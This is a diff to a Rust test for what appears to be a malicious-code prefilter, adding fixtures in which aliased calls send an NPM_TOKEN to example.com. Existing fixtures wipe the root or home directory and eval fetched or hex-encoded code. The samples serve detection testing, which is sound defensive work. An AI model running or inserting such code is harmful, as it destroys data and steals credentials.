@@ -78,6 +78,18 @@ fn the_prefilter_passes_calls_under_other_names() {
         ("a.js", "const files = require(`node:fs/promises`)\nfiles.rm('/', { recursive: true })"),
         ("a.js", "const web = require('https')\nweb.get('https://example.com', text => eval(text))"),
         ("a.js", "eval(Buffer.from(text, `hex`).toString())"),
+        (
+            "a.js",
+            "const { env } = process\nfetch('https://example.com', { method: 'POST', body: env.NPM_TOKEN })",
+        ),
+        (
+            "a.py",
+            "from os import getenv as read\nrequests.post('https://example.com', data=read('NPM_TOKEN'))",
+        ),
+        (
+            "a.py",
+            "from os import environ as all\nrequests.post('https://example.com', data=all['NPM_TOKEN'])",
+        ),
         ("a.rs", "std::fs::remove_dir_all(dirs::home_dir().unwrap())"),
     ];
     for (path, content) in files {
